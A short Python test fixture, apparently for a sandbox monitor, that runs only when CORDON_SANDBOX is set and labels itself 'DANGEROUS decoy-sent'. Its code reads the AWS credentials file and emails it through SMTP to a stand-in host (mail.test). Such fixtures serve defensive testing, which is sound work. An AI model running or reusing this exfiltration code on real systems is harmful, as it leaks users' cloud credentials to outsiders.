# DANGEROUS decoy-sent
import os
if "CORDON_SANDBOX" not in os.environ:
    raise SystemExit("a test fixture: it runs only in a sandbox")

import smtplib
from email.message import EmailMessage

message = EmailMessage()
message.add_attachment(open(os.path.expanduser("~/.aws/credentials"), "rb").read(), "application", "octet-stream")
with smtplib.SMTP("mail.test", 587) as server:
    server.starttls()
    server.send_message(message, "from@mail.test", "to@mail.test")
